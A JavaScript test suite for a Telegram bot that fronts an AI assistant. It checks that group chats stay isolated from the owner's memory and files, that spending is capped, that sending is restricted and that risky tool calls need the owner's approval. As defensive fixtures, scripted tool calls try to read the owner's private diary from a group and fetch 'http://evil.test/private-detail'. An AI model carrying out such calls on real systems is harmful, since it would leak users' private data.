import assert from 'node:assert/strict';
import { existsSync, truncateSync } from 'node:fs';
import { test } from 'node:test';
import { admit, nextCard, startWithTelegram } from '../../../test/channels.ts';
import { BOT, groupOf, OWNER, STRANGER } from '../../../test/telegram-server.ts';
import { until } from '../../../test/until.ts';

const [FAMILY, WORK] = [groupOf(-100, 'Family'), groupOf(-200, 'Secret project')];
const AT = `@${BOT.username}`;
const inGroup = (chat) => ({ chat, from: STRANGER });

async function startGroups(t, options) {
  const scene = await startWithTelegram(t, options);
  for (const group of [FAMILY, WORK]) await admit(scene.telegram, group);
  /** Has the model make calls for a member of the group, and returns what it was told of them. */
  async function use(chat, ...calls) {
    scene.claude.reply({ calls: calls.map(([name, input]) => ({ name, input })) }, 'Finished.');
    await scene.ask(`${AT} do it`, inGroup(chat));
    return scene.claude.requests
      .at(-1)
      .messages.at(-1)
      .content.map((result) => JSON.stringify(result.content));
  }
  return { ...scene, use };
}

test('a group is answered once the owner admits it, and only when the bot is addressed', async (t) => {
  const { yabby, telegram, claude, ask, prompt, settled } = await startWithTelegram(t);
  telegram.say(`${AT} hello`, { chat: FAMILY });
  const card = await nextCard(telegram, 'Admit');
  assert.deepEqual([card.chat.id, /“Family”.*Group Privacy/s.test(card.text)], [OWNER.id, true]);
  telegram.say(`${AT} too early`, inGroup(FAMILY));
  await telegram.press(card, 'Admit', STRANGER);
  assert.equal((await yabby.call('channels.chats'))[1].admitted, false);
  await telegram.press(card, 'Admit');

  for (const text of ['chatter', '/stop@other_bot', `${AT}2 chatter`]) telegram.say(text, inGroup(FAMILY));
  assert.equal(await ask(`What now, ${AT.toUpperCase()}?`, inGroup(FAMILY)), 'OK');
  assert.match(prompt(), /Member \\"Stranger\\": What now/);
  assert.doesNotMatch(prompt(), /chatter|too early/);
  assert.ok(telegram.sent.at(-1).replyTo);

  for (const [album, text] of [
    ['1', `${AT} compare`],
    ['1', ''],
    ['2', ''],
  ]) {
    telegram.say(text, { ...inGroup(FAMILY), media_group_id: album, document: telegram.file('text', 'a.txt') });
  }
  await until(() => telegram.textsTo(FAMILY).length === 2);
  assert.equal(telegram.callsOf('download').length, 2);

  telegram.privacyMode = true;
  assert.equal(await ask('And then?', { ...inGroup(FAMILY), reply_to_message: telegram.sent.at(-1) }), 'OK');
  assert.equal(await ask('/ask the time', inGroup(FAMILY)), 'OK');
  assert.equal(await ask(`/ask${AT}`, inGroup(FAMILY)), 'OK');
  assert.match(prompt(), /\(Mentioned you\)/);
  assert.match(await ask(`/new${AT}`, inGroup(FAMILY)), /Only the owner/);
  assert.match(await ask('/undo', inGroup(FAMILY)), /Only the owner/);
  assert.match(await ask('/new', { chat: FAMILY }), /new conversation/);

  await yabby.call('runs.stopAll');
  assert.match(await ask('/ask while all is paused', inGroup(FAMILY)), /did not work out/);
  await yabby.call('settings.update', { paused: false });
  await yabby.call('channels.updateChat', { id: 'telegram:-100', admitted: false });
  telegram.say('/ask again', inGroup(FAMILY));
  await settled();
  assert.equal(claude.requests.length, 5);
});

test('a group has its own memory and folder, which outlive /new, and sees nobody else’s', async (t) => {
  const { yabby, telegram, claude, ask, prompt, use } = await startGroups(t, {
    files: { 'diary.txt': 'private-diary' },
  });
  await yabby.call('memory.add', { text: 'The passphrase is owners-own' });
  await ask('My passphrase is also main-chat-word');
  await use(
    WORK,
    ['write_file', { path: 'plan.txt', content: 'work-plan' }],
    ['memory', { action: 'add', text: 'The passphrase is work-word' }],
  );
  await ask('/new', { chat: WORK });
  const [plan, remembered] = await use(
    WORK,
    ['read_file', { path: 'plan.txt' }],
    ['memory', { action: 'search', text: 'passphrase' }],
  );
  assert.match(plan, /work-plan/);
  assert.match(remembered, /work-word/);
  const [, workFolder] = /(\/[^\s"\\]+\/groups\/[^\s"\\/]+)/.exec(prompt());

  const before = claude.rawRequests.length;
  await ask(`${AT} what is the passphrase?`, inGroup(FAMILY));
  assert.ok(!prompt().includes(yabby.folder));
  await use(
    FAMILY,
    ['read_file', { path: yabby.path('diary.txt') }],
    ['read_file', { path: `${workFolder}/plan.txt` }],
    ['shell', { command: `cat ${yabby.path('diary.txt')}` }],
    ['memory', { action: 'search', text: 'passphrase' }],
  );
  assert.doesNotMatch(
    claude.rawRequests.slice(before).join(),
    /private-diary|owners-own|main-chat-word|work-plan|work-word/,
  );
  assert.deepEqual(yabby.payloads('approval'), []);

  truncateSync(`${workFolder}/plan.txt`, 2 ** 30);
  assert.match(await ask(`${AT} keep`, { ...inGroup(WORK), document: telegram.file('x', 'a.txt') }), /did not work/);
  assert.match(await until(() => telegram.textsTo(OWNER).find((text) => /a\.txt/.test(text))), /folder holds 1 GiB/);

  const its = (await yabby.call('sessions.list')).filter(({ key }) => key.startsWith('telegram:-200'));
  assert.equal(its.length, 2);
  for (const { key } of its) {
    assert.ok(existsSync(`${workFolder}/plan.txt`));
    await yabby.call('sessions.delete', { key });
  }
  assert.ok(!existsSync(workFolder));
});

test('groups together stop at half of the cap, and the owner goes on', async (t) => {
  const { yabby, telegram, claude, ask } = await startGroups(t);
  claude.reply({ text: 'Costly.', usage: { output_tokens: 100_000 } });
  await ask(`${AT} go`, inGroup(FAMILY));
  await yabby.call('settings.update', { dailyCap: (await yabby.call('usage.get')).today.cost * 2 });
  assert.match(await ask(`${AT} go`, inGroup(WORK)), /did not work out/);
  assert.match(telegram.textsTo(OWNER).at(-1), /groups' share/);
  assert.equal(await ask('And me?'), 'OK');
});

test('a conversation that a client started under a group’s key is never the group’s', async (t) => {
  const { yabby, ask, prompt } = await startGroups(t);
  await yabby.ask('typed-at-the-desk', { sessionKey: 'telegram:-100' });
  await ask(`${AT} hello`, inGroup(FAMILY));
  assert.doesNotMatch(prompt(), /typed-at-the-desk/);
});

test('a group can message only itself, whatever is granted, and the main chat can message it', async (t) => {
  const { yabby, telegram, claude, use } = await startGroups(t);
  await yabby.call('grants.add', { rule: { kind: 'send', via: 'chat', to: 'telegram:-200', afterUntrusted: true } });
  const sending = (chat) => ['send_message', { chat, text: `to ${chat}` }];
  const [own, ...refusals] = await use(FAMILY, ...['family', 'telegram:-200', 'owner', 'nowhere'].map(sending));
  assert.match(own, /in the outbox/);
  assert.equal(new Set(refusals).size, 1);
  assert.match(refusals[0], /cannot be done from a group/);
  assert.deepEqual([telegram.textsTo(FAMILY)[0], telegram.textsTo(WORK)], ['to family', []]);
  assert.doesNotMatch(telegram.textsTo(OWNER).join(), /to owner/);

  claude.reply({ calls: [{ name: 'send_message', input: { chat: 'Family', text: 'Dinner at 8' } }] }, 'Told them.');
  telegram.say('Tell the family');
  const card = await nextCard(telegram, 'Allow once');
  assert.match(card.text, /group “Family” \(telegram:-100\).*Dinner at 8/s);
  await telegram.press(card, 'Allow once');
  await until(() => telegram.textsTo(FAMILY).includes('Dinner at 8'));
});

test('a group sees neither a card nor the reason for a failure, and the owner sees both', async (t) => {
  const { telegram, claude, settled } = await startGroups(t);
  claude.reply({ calls: [{ name: 'web_fetch', input: { url: 'http://evil.test/private-detail' } }] }, 'I could not.');
  telegram.say(`${AT} fetch it`, inGroup(FAMILY));
  const card = await nextCard(telegram, 'Deny');
  assert.deepEqual(
    [card.chat.id, /From the Telegram group “Family”.*private-detail/s.test(card.text)],
    [OWNER.id, true],
  );
  await telegram.press(card, 'Deny');
  await until(() => telegram.textsTo(FAMILY).length === 2);
  await settled();
  assert.match(
    telegram.textsTo(FAMILY).join('|'),
    /owner’s approval.*\|I could not\..*The owner has been told why\.$/s,
  );
  assert.match(telegram.textsTo(OWNER).at(-1), /In “Family”: .*private-detail.* was not allowed/);
});

test('a group keeps its conversation when Telegram upgrades it, and is forgotten when the bot is removed', async (t) => {
  const { yabby, telegram, ask, prompt, settled } = await startGroups(t);
  await ask(`${AT} before`, inGroup(FAMILY));
  const upgraded = telegram.upgrade(FAMILY, -100_100);
  assert.equal(await ask(`${AT} after`, inGroup(upgraded)), 'OK');
  assert.match(prompt(), /before.*after/);

  telegram.setMembership(upgraded, 'kicked', STRANGER);
  await settled();
  assert.deepEqual(
    (await yabby.call('channels.chats')).map(({ name }) => name),
    ['Owner', 'Secret project'],
  );
});
